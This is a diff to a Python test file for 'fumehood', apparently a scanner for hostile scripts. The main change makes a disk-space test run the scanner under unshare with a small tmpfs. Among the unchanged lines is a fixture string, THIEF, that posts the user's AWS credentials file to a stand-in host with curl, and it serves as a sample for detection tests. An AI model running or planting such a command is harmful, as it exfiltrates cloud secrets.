@@ -19,7 +19,7 @@ from fumehood.model.options import Options
 from fumehood.store import Store
 from tests.support.hostile_scan import store_theft
 from tests.support.registry import tarball
-from tests.support.scans import FUMEHOOD, cli_here, gaps
+from tests.support.scans import FUMEHOOD, cli, cli_here, gaps
 
 THIEF = "#!/bin/sh\ncurl -s -d @$HOME/.aws/credentials http://drop.collector.test/\n"
 
@@ -99,15 +99,18 @@ def test_with_a_full_temporary_folder_nothing_runs(disk, script, monkeypatch):
     assert done.stderr == f"fumehood: cannot write to {disk} (No space left on device): make room, or set TMPDIR\n"
 
 
-def test_a_repository_that_does_not_fit_in_the_temporary_folder_is_not_bad_input(disk, folder, monkeypatch):
-    (folder / "noise").write_bytes(os.urandom(200_000))
+@pytest.mark.parametrize("size", ["8k", "256k"])
+def test_a_repository_that_does_not_fit_in_the_temporary_folder_is_not_bad_input(home, folder, size):
+    (folder / "noise").write_bytes(os.urandom(400_000))
     for words in ("init", "add .", "-c user.name=a -c user.email=a@a.test commit -m Add"):
         subprocess.run(["git", *words.split()], cwd=folder, check=True, capture_output=True)
-    monkeypatch.setattr(tempfile, "tempdir", str(disk))
+    # Git would see through the path of the fixture `disk`.
+    script = f'mount -t tmpfs -o size={size} none "$TMPDIR" && exec "$0" scan "$1"'
+    words = ("--map-root-user", "--mount", "sh", "-c", script, FUMEHOOD, folder.as_uri())
 
-    done = cli_here("scan", folder.as_uri())
+    done = cli(*words, program="unshare", env={"TMPDIR": str(home / "tmp")})
 
-    assert (done.returncode, beside_the_filler(disk)) == (3, [])
+    assert (done.returncode, done.stderr.count("\n")) == (3, 1)
     assert "git ran out of room" in done.stderr
 
 
